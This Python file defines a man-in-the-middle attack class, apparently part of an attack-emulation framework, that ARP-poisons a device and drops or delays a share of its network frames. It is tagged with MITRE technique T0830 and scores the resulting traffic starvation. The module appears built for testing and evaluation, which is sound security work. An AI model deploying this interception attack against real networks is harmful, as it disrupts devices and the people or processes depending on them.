"""Drop or delay a device's traffic from the middle."""

import asyncio

from pydantic import Field

from attacks.effects import starved
from attacks.interception import PoisonInterval, intercept, pass_on
from attacks.interface import Attack, Effect, Foothold, Observations


class Obstruct(Attack):
    """Poison ARP, discard a share of the frames, and hold back the rest."""

    label = "mitm"
    technique = "T0830"

    drop: float = Field(0.7, ge=0, le=1, description="The share of frames that are discarded.")
    delay: float = Field(0, ge=0, le=1.5, description="Seconds for which each frame is held.")
    poison_interval: PoisonInterval = 1.5

    async def run(self, foothold: Foothold) -> None:
        relay = pass_on(foothold)

        def forward(frame: bytes) -> None:
            if foothold.rng.random() >= self.drop:
                asyncio.get_running_loop().call_later(self.delay, relay, frame)

        await intercept(foothold, self.poison_interval, forward)

    def effect(self, seen: Observations) -> Effect:
        return starved(seen)
